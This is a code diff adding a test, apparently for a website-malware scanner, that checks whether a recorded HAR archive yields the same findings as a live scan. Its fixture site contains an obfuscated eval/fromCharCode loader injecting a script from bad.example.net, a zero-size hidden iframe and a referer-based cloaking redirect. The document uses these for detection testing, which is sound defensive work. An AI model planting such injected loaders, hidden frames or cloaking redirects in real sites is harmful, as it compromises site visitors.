@@ -1,7 +1,10 @@
 import { mkdtempSync, rmSync } from 'node:fs';
 import { tmpdir } from 'node:os';
 import { join } from 'node:path';
+import { recordedSites } from '../../cli/check/har-sites';
+import { assess } from '../../core/checks/assess';
 import { RESOURCE_BYTES } from '../../worker/size-limits';
+import { archiveOf } from '../support/har';
 import { scanDirectly } from './rig/direct-scan';
 import {
   answer,
@@ -201,6 +204,51 @@ test('two checks of an unchanged site give one result, though its links are shuf
     expect(site.requests.at(-1)).toBe(`https /app.js?ver=${stamp}`);
   }
   expect(results[1]).toEqual(results[0]);
+});
+
+test('a recording of the same requests gives the same findings and software', async () => {
+  const loader = [...'document.write("<script src=https://bad.example.net/a.js></scr"+"ipt>")'].map(
+    (letter) => letter.charCodeAt(0),
+  );
+  const plugin = '/wp-content/plugins/oven';
+  const markup =
+    links('/about/', '/gone/') + scripts(`${plugin}/oven.js`, '/wp-includes/js/a.js?ver=6.8.2');
+  const site = siteWith('', {
+    '/about/': page(`${TEXT}<iframe src="https://bad.example.net/" width="0" height="0"></iframe>`),
+    [`${plugin}/oven.js`]: answer(200, `eval(String.fromCharCode(${loader}))`),
+    [`${plugin}/readme.txt`]: answer(200, '=== Oven ===\nStable tag: 2.4.1\n'),
+  });
+  site.routes['/'] = (...call) =>
+    (call[1].headers.referer ? redirect('https://bad.example.net/') : page(TEXT + markup))(...call);
+  const { result, hops } = await scan(site);
+
+  const fields = (pairs) => pairs.map(([name, value]) => ({ name, value }));
+  const entries = hops
+    .filter(({ purpose }) => !/robots|sitemap|plain/.test(purpose))
+    .map(({ purpose, url, answer }) => ({
+      request: {
+        url,
+        headers: fields([
+          ['Sec-Fetch-Dest', /script|file/.test(purpose) ? 'script' : 'document'],
+          ['Referer', purpose === 'from_search' ? 'https://www.google.com/' : site.target],
+        ]),
+      },
+      response: {
+        status: answer.status,
+        headers: fields(answer.headers),
+        content: { text: Buffer.from(answer.body).toString() },
+      },
+    }));
+  const [recorded, ...others] = recordedSites(archiveOf({ log: { entries } }));
+  const { findings, software } = assess(recorded.observation, new Date());
+
+  const ids = ['script-suspicious', 'frame-hidden', 'link-broken', 'cloaking'];
+  const told = (found) => ids.map((id) => found.find((each) => each.id === id));
+  expect(told(findings)).not.toContain(undefined);
+  expect(told(findings)).toEqual(told(result.assessment.findings));
+  expect(software).toEqual(result.assessment.software);
+  expect(software).toContainEqual(expect.objectContaining({ name: 'oven', version: '2.4.1' }));
+  expect([others, recorded.notRecorded]).toEqual([[], { page: 0, script: 1, file: 0 }]);
 });
 
 test('bytes are bounded for each script and for all together', async () => {
